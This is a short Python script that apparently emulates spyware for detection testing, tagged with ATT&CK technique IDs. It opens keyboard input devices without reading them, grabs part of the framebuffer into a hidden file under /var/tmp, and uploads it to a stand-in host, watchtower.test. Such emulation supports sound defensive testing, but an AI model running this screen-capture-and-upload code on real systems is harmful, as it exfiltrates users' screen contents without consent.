#!/usr/bin/python3
# Imitates spyware: opens the keyboard without reading it, takes a strip of the screen, and uploads the strip.
# T1056.001 T1113 T1074.001 T1041
import glob
import os
import urllib.request
import zlib

for device in glob.glob("/dev/input/event*")[:3]:
    os.close(os.open(device, os.O_RDONLY | os.O_NONBLOCK))
strip = b""
if os.path.exists("/dev/fb0"):
    with open("/dev/fb0", "rb") as screen:
        strip = zlib.compress(screen.read(65536))
with open("/var/tmp/.ss0.sst", "wb") as store:
    store.write(strip)
urllib.request.urlopen("https://img.watchtower.test/put", strip, timeout=3).read()
